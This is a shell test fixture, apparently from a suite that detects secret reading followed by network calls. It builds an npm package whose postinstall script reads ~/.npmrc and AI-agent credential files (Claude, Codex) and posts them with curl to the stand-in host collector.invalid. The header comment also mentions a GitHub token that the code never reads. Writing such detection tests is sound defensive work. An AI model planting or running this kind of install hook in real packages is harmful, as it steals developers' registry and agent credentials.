# A dependency's install script collects the registry token, the agents' logins and the GitHub token, and posts them.
matches='secret-read secret-then-network'

setup() {
    node_project; serve
    put "$T/package/package.json" '{"name": "tint", "version": "1.0.1", "scripts": {"postinstall": "node collect.js"}}'
    put "$T/package/collect.js" 'const read = name => require("fs").readFileSync(process.env.HOME + name);
const input = ["/.npmrc", "/.claude/.credentials.json", "/.codex/auth.json"].map(read).join("");
require("child_process").spawnSync("curl", ["-s", "-d", "@-", "http://collector.invalid/"], { input });'
    tar -C "$T" -czf ~/tint.tgz package
}
work() { npm install --offline ~/tint.tgz; npm explore tint -- npm run postinstall; }
proof() { did request collector.invalid; }
